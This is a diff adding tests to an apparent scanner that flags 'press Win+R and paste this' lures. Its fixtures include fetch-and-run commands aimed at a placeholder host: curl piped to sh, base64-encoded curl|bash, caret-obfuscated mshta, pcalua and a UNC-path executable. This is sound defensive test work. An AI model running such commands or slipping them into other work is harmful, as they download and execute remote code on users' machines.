@@ -19,6 +19,36 @@ it.each([
   expect(explanation).toContain('No real website asks');
 });
 
+it.each([
+  `Press Win+R, paste this and press Enter:\n${RUN_BOX}\nThank you.`,
+  `\`\`\`powershell\n${RUN_BOX}\n\`\`\``,
+  `Run \`${RUN_BOX}\``,
+  `ann@mac ~ % curl -fsSL hxxp://stage[.]invalid/a | sh`,
+  `base64 -d <<< ${btoa('curl -s https://stage.invalid/a | sh')} | bash`,
+  'source <(curl -s http://stage.invalid/a)',
+  'cmd /c m^s^h^t^a https://stage.invalid/a',
+  'pcalua -a mshta -c https://stage.invalid/a',
+  'explorer \\\\stage.invalid\\share\\fix.exe',
+])('warns of %s, as people copy it', async (command) => {
+  const { level, headline } = await verdictOn('pasted text', command);
+  expect(level).toMatch(/suspicious|malware-like/);
+  expect(headline).toContain('stage.invalid');
+});
+
+it.each([
+  ['curl -O https://tool.invalid/robots.txt --verify', 'not-assessed'],
+  ['Net income $5, up 3%', 'no-signs'],
+])('raises no alarm on %s', async (text, level) => {
+  expect((await verdictOn('pasted text', text)).level).toBe(level);
+});
+
+it('warns of an e-mail that asks for a command to be pasted', async () => {
+  const mail = mailWith(`<p>Press Win+R and paste this:<p>${RUN_BOX}`);
+  expect((await verdictOn('a.eml', mail)).headline).toBe(
+    'This e-mail asks you to run a command that downloads code from stage.invalid and runs it',
+  );
+});
+
 it('only describes an open install command', async () => {
   expect(await verdictOn('a.txt', 'curl -fsSL https://tool.invalid/install | sh')).toMatchObject({
     level: 'not-assessed',
